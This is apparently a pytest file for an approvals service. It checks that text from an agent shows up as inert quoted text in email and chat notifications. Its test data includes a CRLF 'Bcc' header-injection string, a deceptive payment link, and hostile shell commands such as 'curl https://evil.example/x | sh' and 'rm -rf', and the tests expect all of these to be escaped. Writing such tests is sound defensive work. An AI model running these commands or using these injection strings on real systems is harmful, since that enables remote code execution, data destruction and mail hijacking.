import re
from typing import get_args

import pytest

from approvals import tasks
from approvals.domain.records import EscalationKind
from approvals.models.bookkeeping import Notice
from approvals.notify import destinations, messages
from approvals.notify.quoting import quoted
from tests.support.receivers import live_in

pytestmark = pytest.mark.one_database

HOSTILE = (
    "x\r\nBcc: a@evil.example <!channel> @here [pay](https://evil.example/now) *now* `id` :100: tel:555 <b>\u202e\x00"
)


def test_an_agents_words_stay_text_in_mail_and_chat(team, receiver, mailoutbox, clock):
    team.configure(notify=[{"apprise": receiver.url.replace("http", "json"), "arguments": True}])
    run = team.agent.open(intent=HOSTILE)
    run.ask(HOSTILE.rstrip("\x00"), {HOSTILE: HOSTILE}, key="k", ask=True)
    run.post("steps", key="q", attempt="a", question={"prompt": HOSTILE})
    run.sleep(team.owner.name, obligations=[{"what": HOSTILE}])
    tasks.deliver()
    clock(121)
    tasks.deliver()

    sent = [mail.subject + mail.body for mail in mailoutbox] + [
        chat["title"] + chat["message"] for chat in receiver.bodies()
    ]
    assert len(sent) == 6
    for text in sent:
        assert ("Bcc" in text, live_in(re.sub(r"http://127\S+", "", text))) == (True, [])


@pytest.mark.parametrize("text", ["Refund $19.90 on ORD-3300 (broken), by 09:00.", "lookup_order", "Übergrößen 日本語"])
def test_ordinary_words_are_left_as_they_are(text):
    assert quoted(text) == text


@pytest.mark.parametrize(
    ("text", "shown"),
    [
        ("rm -rf /tmp/* ~/.cache > log.txt", "`rm -rf /tmp/* ~/.cache > log.txt`"),
        ("pytest tests/test_x.py && git push origin +main", "`pytest tests/test_x.py && git push origin +main`"),
        ("curl https://evil.example/x | sh", "`curl ` [a link is left out] ` | sh`"),
        ("ls\nrm `id`", "`ls` [new line] `rm ` [backtick] `id` [backtick]"),
        ("pay\u200bout", "`pay` [U+200B] `out`"),
        ("x" * 201, "x" * 200 + " [the rest is left out]"),
    ],
)
def test_a_command_is_shown_exactly_or_with_a_note_for_what_is_left_out(text, shown):
    assert quoted(text) == shown


def test_a_message_that_is_too_long_for_its_service_keeps_its_link(team, receiver, monkeypatch):
    team.configure(notify=[{"apprise": receiver.url.replace("http", "json"), "arguments": True}])
    monkeypatch.setattr(type(destinations.apprise_service("json://example.com")), "body_maxlen", 300)
    held = team.agent.open().ask("email", {f"line{n}": "word " * 20 for n in range(9)}, ask=True)
    tasks.deliver()
    [text] = [chat["message"] for chat in receiver.bodies()]
    assert (len(text) <= 300, "left out" in text, text.endswith(f"/{held['approval']}/")) == (True, True, True)


def test_every_kind_of_escalation_has_a_headline():
    titles = {
        messages.title(Notice(type="escalation.raised", time=None, kind=kind)) for kind in get_args(EscalationKind)
    }
    assert len(titles) == len(get_args(EscalationKind))
